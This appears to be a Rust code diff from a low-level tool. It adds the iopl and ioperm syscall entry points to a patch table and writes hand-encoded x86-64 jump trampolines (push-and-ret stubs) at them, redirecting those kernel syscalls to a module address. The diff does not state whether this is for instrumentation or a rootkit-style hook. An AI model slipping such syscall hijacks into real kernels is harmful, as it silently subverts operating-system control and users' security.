@@ -20,6 +20,8 @@ pub const SYMBOLS: &[&str] = &[
     "__x64_sys_quotactl",
     "__x64_sys_swapon",
     "__x64_sys_modify_ldt",
+    "__x64_sys_iopl",
+    "__x64_sys_ioperm",
     "__SCT__tp_func_rtc_set_time",
     "__start___jump_table",
     "dummy_xmit",
@@ -69,7 +71,19 @@ pub fn marks(stage: &Stage<'_, impl Words>) -> Result<Vec<Mark>> {
     let (silent, silent_in_module) =
         (site("__x64_sys_modify_ldt")? + 5, site("dummy_get_stats64")? + 5);
     let (label, len) = idle_jump_label(stage)?;
+    let (stacked, halves) = (site("__x64_sys_iopl")? + 5, site("__x64_sys_ioperm")? + 5);
+    let (low, high) = ((module as u32).to_le_bytes(), ((module >> 32) as u32).to_le_bytes());
     let mut marks = vec![
+        mark(
+            stacked,
+            &[&[0x48, 0xb8][..], &module.to_le_bytes(), &[0x50, 0xc3]].concat(),
+            leaving(module),
+        )?,
+        mark(
+            halves,
+            &[&[0x68][..], &low, &[0xc7, 0x44, 0x24, 0x04], &high, &[0xc3]].concat(),
+            leaving(module),
+        )?,
         mark(near, &branch(&[JUMP], near, module), leaving(module))?,
         mark(
             far,
